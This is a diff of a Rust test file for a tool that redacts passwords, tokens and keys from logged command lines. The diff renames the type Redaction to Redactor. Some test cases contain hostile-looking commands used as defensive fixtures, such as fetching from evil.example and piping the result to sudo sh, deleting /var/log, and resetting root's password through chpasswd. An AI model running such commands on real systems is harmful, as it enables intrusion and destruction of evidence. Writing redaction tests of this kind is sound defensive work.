@@ -2,7 +2,7 @@ use super::*;
 
 /// One command a line. Spaces part the arguments, except after `§`, which starts the last one.
 /// What must go stands between `«` and `»`.
-fn check(rules: &Redaction, cases: &str) {
+fn check(rules: &Redactor, cases: &str) {
     let split = |line: &str| -> Vec<String> {
         let (words, last) =
             line.split_once('§').map_or((line, None), |(words, last)| (words, Some(last)));
@@ -51,7 +51,7 @@ fn named_values_go() {
         mysql --password2=«x» DB_PASSWORD_2=«x»
         curl https://h/a?sig=«x» https://h/a?v=1&X-Amz-Signature=«x»&b=1 v=1&sig=«x» X-Amz-Signature=«x»
         openssl rsa -passin pass:«x» -passout file:/f -macopt pass:«x»"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -65,7 +65,7 @@ fn short_flags_depend_on_the_program() {
         redis-cli -h mysql -a «x» get k
         docker login -u me -p «x» registry
         smbclient -U me%«x» //h/share";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -87,7 +87,7 @@ fn only_values_go_from_scripts() {
         tmux new §TOKEN=«x» app && id
         sh -ce §TOKEN=«x» app
         python3 -c §connect(password="«x»"); run()"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -102,7 +102,7 @@ fn values_known_by_position_go() {
         sudo htpasswd -c -bB -C 10 htpasswd me «-x1»
         docker run --entrypoint htpasswd httpd:2 -Bbn me «x»
         sh -c §htpasswd -nb me «x» > F; htpasswd -c F me; cp htpasswd a b c";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -115,7 +115,7 @@ fn passwords_go_from_logins() {
         psql postgres://u:«A/B»@h postgres://u:«/1+b?c@d»@h/db?user=a@b redis://:«1a/b»@h
         app postgres://h:5432/db?user=a@b http://[::1]:80/a@b http://h:$PORT/a@b http://h/a:b@c
         app mongodb://a:1,b:2/db?user=a@b {"url":"http://h:80","to":"/a@b"}"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -133,7 +133,7 @@ fn passwords_go_from_sql() {
         sh -c §psql -c "ALTER USER me PASSWORD '$P'"
         sh -c §set -e; docker create a && grep password '/etc/f'
         psql -c §SELECT password, 'a' FROM users"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -142,7 +142,7 @@ fn only_openssl_reads_from_a_source() {
         openssl rsa -passin env:P -passout=file:/f -password fd:3 -k «file:x»
         app --password=«file:x» --password «env:x» TOKEN=«fd:x»
         sh -c §TOKEN=«file:x» openssl rsa -passin file:/f; app --password «file:x»";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -158,19 +158,19 @@ fn evidence_stays() {
         sshpass -f F ssh -p 22 h
         docker run -p 80:80 -v secret:/run my-token:latest
         curl http://h:80/a@b http://h:80#@b ssh://git@h/r";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
 fn secrets_go_from_everyday_commands() {
-    check(&Redaction::default(), include_str!("cases/secrets.txt"));
+    check(&Redactor::default(), include_str!("cases/secrets.txt"));
 }
 
 #[test]
 fn harmless_commands_stay_whole() {
     let cases = include_str!("cases/harmless.txt");
     assert!(!cases.contains('«'));
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -187,7 +187,7 @@ fn tokens_go_by_their_shape() {
         app §-----BEGIN RSA PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE¶/FAKE==»¶-----END RSA PRIVATE KEY-----
         app -----BEGIN PRIVATE KEY----- «FAKEFAKEFAKEFAKE» «FAKE» -----END PRIVATE KEY----- a
         sh -c §printf -- '-----BEGIN EC PRIVATE KEY-----«\nFAKE\n»-----END EC PRIVATE KEY-----' > /k"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -207,7 +207,7 @@ fn text_that_is_piped_to_a_password_program_goes() {
         sh -c §echo «x» | su -c id; echo 'drop table t' | su postgres -c psql
         sh -c §echo "root:$P" | chpasswd; echo "$(cat /p)" | sudo -S id; echo a || passwd
         sh -c §echo a | sudo ls -S; echo a | sudo tee -a passwd; echo a | mail -s 'passwd changed'"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -227,7 +227,7 @@ fn secrets_go_from_a_line_that_was_cut_short() {
         curl http://localhost:80
         curl http://evil.example:x/a
         skopeo inspect docker://alpine:latest"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 /// Falco, Auditbeat and `ausearch -i` join the arguments with spaces, and add no quotes.
@@ -239,7 +239,7 @@ fn secrets_go_from_a_line_that_has_lost_its_quotes() {
         §sh -c echo root:«x» | chpasswd
         §su -c mysql -p«x» db
         §mysql -e ALTER USER a IDENTIFIED BY '«x»'"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -261,14 +261,14 @@ fn a_secret_name_hides_no_indicator() {
         sh -c §app --token '«x»; rm -r /var/log
         sh -c §echo '«x»\nwget http://evil.example/a' | sudo -S sh
         sh -c §: -----BEGIN PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE»¶/usr/local/bin/payload"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
 fn intruders_commands_stay_whole() {
     let cases = include_str!("cases/intrusions.txt");
     assert!(!cases.contains('«'));
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -284,7 +284,7 @@ fn a_password_that_resembles_an_indicator_goes() {
         app --password §«echo and/or fake - 1»
         psql --password «FAKE» --password=«fake.io»
         sh -c §echo root:«fake.com» | chpasswd";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -301,7 +301,7 @@ fn a_wrapper_runs_a_program_from_any_directory() {
         sh -c §A=1 src/redis-cli -a «x»; if src/redis-cli -a «x»; then id; fi
         sh -c §echo root:«x» | sudo -u root /opt/tools/chpas
         sudo -D /var/lib/mysql rsync -pr /var/lib/mysql -pv b";
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -310,7 +310,7 @@ fn keys_that_can_be_fields_go_by_their_value() {
         env PAGERDUTY_ROUTING_KEY=«FAKE0000» S3_KEY=«FAKE/00x» SEARCH_KEY=«00ff00ff» HASH_KEY=«FAKE00» app
         curl -d {"routing_key":"«00ff00ff00ff00ff»"} h
         env ROUTING_KEY=orders S3_KEY=backups/db.tgz SEARCH_KEY=title HASH_KEY=user_id app"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
@@ -319,25 +319,25 @@ fn a_user_without_a_password_is_a_key() {
         curl -u «FAKE»: -u«FAKE»: --user=«FAKE»: -su «FAKE»: -u : https://h.example
         http -a «FAKE»: h.example
         sh -c §curl -u "$KEY:" -u "me:$(cat /p)" h; smbclient -U guest% //h/a"#;
-    check(&Redaction::default(), cases);
+    check(&Redactor::default(), cases);
 }
 
 #[test]
 fn names_can_be_added() {
     let names = || ["--pin", "LICENSE_KEY", "--"].map(String::from);
-    check(&Redaction::none(), "mysql -px --password x h://u:x@h");
+    check(&Redactor::none(), "mysql -px --password x h://u:x@h");
     check(
-        &Redaction::none().with(names()),
+        &Redactor::none().with_names(names()),
         "mysql -px --token x --pin «1» SIM_PIN=«1» --spin 1 -- a",
     );
-    check(&Redaction::default().with(names()), "app --token «x» --license-key=«/etc/x»");
+    check(&Redactor::default().with_names(names()), "app --token «x» --license-key=«/etc/x»");
 }
 
 #[test]
 fn hostile_arguments_end_without_a_panic() {
     let pieces = b"$(|)|`|'|\"|\\| |\n|#|>&|=|:|&|@|://|-c |-H |--token|token|a=|ssh |mysql |-p|\":|$|@tcp(|/|set |htpasswd -b |alter password |echo |chpasswd|<<|<<<|{ |; curl /|key=|-----BEGIN PRIVATE KEY-----|ghp_A00000|\xff";
     let pieces: Vec<_> = pieces.split(|&byte| byte == b'|').collect();
-    let apply = |arg: Vec<u8>| Redaction::default().apply(&mut [arg.clone(), b"-c".to_vec(), arg]);
+    let apply = |arg: Vec<u8>| Redactor::default().apply(&mut [arg.clone(), b"-c".to_vec(), arg]);
     for piece in &pieces {
         apply(piece.repeat((16 << 10) / piece.len()));
     }
